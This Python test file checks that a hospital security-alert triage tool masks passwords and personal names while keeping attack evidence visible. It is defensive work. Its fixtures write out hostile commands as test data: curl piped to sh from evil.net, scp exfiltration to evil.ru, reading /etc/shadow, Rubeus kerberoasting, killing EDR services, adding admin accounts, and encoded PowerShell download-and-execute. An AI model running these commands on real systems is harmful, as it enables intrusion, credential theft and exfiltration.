"""Masking hides passwords and patients, and does not hide the attack."""

from base64 import b64encode

import msgspec
import pytest

from foundation.history import History
from tests.triage.privacy.passwords import COMMANDS, passwords
from tests.wazuh_integration.raw_alerts import line, windows
from triage.privacy.commands import masked_command
from triage.privacy.disclosure import RedactedAlert, disclose
from triage.privacy.hosts import Context
from triage.privacy.known import Known
from wazuh_integration.parser import parse


@pytest.mark.parametrize("command", COMMANDS)
def test_no_password_of_everyday_words_is_shown(command):
    def text_of(password, description):
        filled = command.replace("{}", password)
        raw = line("docker", {"docker": {"Action": f"exec_start: {filled}"}}, description.replace("{}", filled))
        return msgspec.json.encode(disclose(parse(raw))).decode().lower()

    usual = text_of("Xk9vQ2", "Ran: {}")
    for password, words in passwords(1, command, 10):
        shown = text_of(password, "Ran: {}")
        assert not [word for word in words if shown.count(word) > usual.count(word)], password


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        (
            "curl https://zorvek.bad-updates.co.uk/Zorvek.exe",
            "curl https://[withheld].bad-updates.co.uk/[withheld].exe",
        ),
        ("curl -s evil.net/a.sh | sh", "curl -s evil.net/a.sh | sh"),
        ("curl https://zorvek.github.io/", "curl https://[withheld].github.io/"),
        ("curl https://mrn5509213.net/", "curl https://[withheld]/"),
        ("scp zorvek.md ann@evil.ru:/tmp", "scp [withheld]@evil.ru:/tmp"),
        ("nslookup zorvek.evil.ru", "nslookup [withheld].evil.ru"),
        ("grep anna.li /etc/passwd", "grep [withheld] /etc/passwd"),
        (r"copy a.exe \\fs01\c$", r"copy a.exe \\fs01\c$"),
        (r"dir \\zorveks-phone\c$", r"dir \\[withheld]\c$"),
        ("net user svc_bak2 Server_Backup /add", "net user svc_bak2 [withheld] /add"),
        ("net user zorvek", "net user [withheld]"),
        ('net group "EHR Owners" svc_bak2 /add', 'net group "EHR Owners" svc_bak2 /add'),
        ('useradd -m -c "Zorvek Jubwix" -p backup svc2', 'useradd -m -c "[withheld]" -p [withheld] svc2'),
        ("usermod -aG wheel svc2", "usermod -aG wheel svc2"),
        ("Add-LocalGroupMember -Group Administrators -Member svc2",) * 2,
        ('sc stop "McAfee Framework Service"',) * 2,
        ("taskkill /f /im CSFalconService.exe",) * 2,
        ('sc stop "Grace Page"', 'sc stop "[withheld]"'),
        ("Rubeus.exe asktgt /user:ann /rc4:a1b2 /ptt", "Rubeus.exe asktgt /user:[withheld] /rc4:[withheld] /ptt"),
        (r"reg add HKLM\System /v Start /d 4",) * 2,
        ("python3 -m http.server",) * 2,
        (r'"C:\Temp\Rubeus.exe" kerberoast',) * 2,
        ("sudo -u root cat /etc/shadow",) * 2,
    ],
)
def test_the_evidence_in_a_command_is_shown(command, expected):
    assert masked_command(command).text == expected


def test_a_target_is_shown_once_it_is_a_known_host():
    command, known = r"psexec \\zeus cmd /c ping radiologie-7", Known(History(blank=True))
    assert masked_command(command, "", Context(known)).text == r"psexec \\[withheld] cmd /c ping [withheld]"
    known = Known(History(blank=True), is_asset=lambda name: name.startswith("radiologie-"))
    known.learn(parse(line(agent={"id": "001", "name": "ZEUS.hospital.example"})))
    assert masked_command(command, "", Context(known)).text == command


def test_a_domain_named_after_somebody_in_the_alert_is_withheld():
    assert masked_command("curl https://zorvek.net/").text == "curl https://zorvek.net/"
    for command in ("curl https://zorvek.net/", "ssh ann@zorvek.net", r"dir \\zorvek.net\a", "a /host:zorvek.net"):
        assert "zorvek" not in masked_command(command, "", Context(people={"zorvek"})).text


def test_an_encoded_command_says_what_it_does_and_where_it_goes():
    script = "IEX (New-Object Net.WebClient).DownloadString('https://cdn.evil.net/Zorvek')"
    shown = disclose(
        parse(
            windows(
                1,
                image=r"C:\Users\ann\x.exe",
                originalFileName="PowerShell.EXE",
                commandLine=f"powershell -enc {b64encode(script.encode('utf-16-le')).decode()}",
                parentCommandLine=r"winword.exe C:\scans\Zorvek.docx",
                hashes=f"MD5={'A' * 32},SHA256={'B' * 64}",
            )
        )
    )
    assert shown.command == "powershell -enc [withheld]"
    assert shown.decoded == f"powershell -enc {script.replace('Zorvek', '[withheld]')}"
    assert (shown.domain, dict(shown.details)["built as"]) == ("evil.net", "PowerShell.EXE")
    assert shown.parent_command == r"winword.exe C:\[withheld].docx"
    assert shown.hashes == (f"MD5={'a' * 32}", f"SHA256={'b' * 64}")


def test_a_long_script_keeps_its_start_and_what_it_does_in_the_end():
    script = f"powershell {'$zq=$xq.zork(77);If($true){$zq};' * 60}$wc.DownloadData('http://203.0.113.9')|IEX"
    shown = disclose(parse(windows(1, commandLine=script))).command
    assert len(shown) <= 300
    assert shown.startswith("powershell") and shown.endswith(".DownloadData('http://203.0.113.9')|IEX")


@pytest.mark.parametrize(
    ("path", "built_as", "shown"),
    [
        (r"D:\zorvek1961.exe", "", ""),
        (r"D:\zorvek.exe", "viewer.exe", ""),
        (r"C:\Windows\zorvek1961.exe", "", ""),
        (r"D:\zorvek1961.exe", "Zorvek1961.exe", ""),
        (r"D:\Zorvek_Jubwix.exe", "Zorvek_Jubwix.exe", ""),
        (r"D:\zorvex_x64.exe", "zorvex_x64.exe", "zorvex_x64.exe"),
        (r"D:\anyviewer.exe", "AnyViewer.exe", "anyviewer.exe"),
        (r"C:\Users\Public\scvhost.exe", "", "scvhost.exe"),
        (r"C:\Users\Public\smrs.exe", "", "smrs.exe"),
        (r"C:\Program Files\Acme\zorvex.exe", "", "zorvex.exe"),
    ],
)
def test_a_program_is_named_only_if_it_is_not_named_after_somebody(path, built_as, shown):
    alert = disclose(parse(windows(1, image=path, commandLine=path, originalFileName=built_as)))
    assert alert.program == shown
    assert shown or "zorvek" not in repr(alert)


def forwarding(address):
    parameters = [{"Name": "ForwardingSmtpAddress", "Value": f"smtp:{address}"}]
    fields = {"Operation": "Set-Mailbox", "UserId": "ann@hospital.example", "UserType": "2", "Parameters": parameters}
    return line("office365", {"office365": fields})


@pytest.mark.parametrize(
    ("raw", "change"),
    [
        (windows(7040, param1="Log", param2="auto start", param3="disabled"), "start type: automatic to disabled"),
        (windows(13, targetObject=r"HKLM\System\Start", details="DWORD (0x00000004)"), "value: 4"),
        (windows(13, targetObject=r"HKLM\Software\Last", details="DWORD (0x0054105d)"), ""),
        (windows(4738, userAccountControl="%%2096"), "Kerberos pre-authentication not required"),
        (forwarding("zorvek@gmail.com"), "mail leaves the site; forwards to [withheld]@gmail.com"),
        (forwarding("j.zorvek@zorvek.net"), "mail leaves the site"),
        (forwarding("bob@hospital.example"), "forwards to bob@hospital.example"),
    ],
)
def test_the_deciding_value_is_said_in_words(raw, change):
    assert disclose(parse(raw)).change == change


def test_a_vendors_warning_is_shown_without_the_patient_in_its_title():
    fields = {"Operation": "AlertTriggered", "Name": "Malware in a file of Jubwix Zorvek", "Severity": "High"}
    assert disclose(parse(line("office365", {"office365": fields}))).warning == "high: Malware in a file of [withheld]"


def test_a_record_with_only_the_first_fields_opens():
    stored = msgspec.to_builtins(disclose(parse(line())))
    older = {name: stored[name] for name in RedactedAlert.__struct_fields__[:14]}
    assert msgspec.convert(older, RedactedAlert).host == "srv-1"


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("grep -r Server_Restore /etc", "grep -r [withheld] /etc"),
        ("grep shutdown /etc/shadow", "grep [withheld] /etc/shadow"),
        ("grep 'service start' /etc/shadow", "grep '[withheld]' /etc/shadow"),
        ("findstr /s SystemStorage", "findstr /s [withheld]"),
        ("Select-String -Pattern Backup-Monitor", "Select-String -Pattern [withheld]"),
        ("grep -r password /etc", "grep -r password /etc"),
        ("tasklist | findstr lsass", "tasklist | findstr lsass"),
    ],
)
def test_what_is_searched_for_is_withheld_unless_it_shows_a_hunt_for_passwords(command, expected):
    assert masked_command(command).text == expected


@pytest.mark.parametrize(
    ("command", "is_shown"),
    [
        ("reg add HKCU\\Software /v Enabled /d {}", False),
        ("powershell Set-ItemProperty -Value {}", False),
        ("powershell Connect-Server localhost admin {}", False),
        ("bitsadmin /SetCredentials a SERVER NTLM admin {}", False),
        ("systemctl set-environment DB={}", False),
        ("ip xfrm state add enc {}", False),
        ("reg add HKCU\\Software /v {} /d 1", True),
        ("powershell Set-ItemProperty -Name {}", True),
        ("powershell New-Object {}", True),
        ("rundll32 C:\\Windows\\System32\\comsvcs.dll, {} 1", True),
        ("net stop {}", True),
    ],
)
def test_everyday_words_in_one_are_shown_only_where_a_name_is_expected(command, is_shown):
    assert ("ServiceManager" in masked_command(command.format("ServiceManager")).text) == is_shown
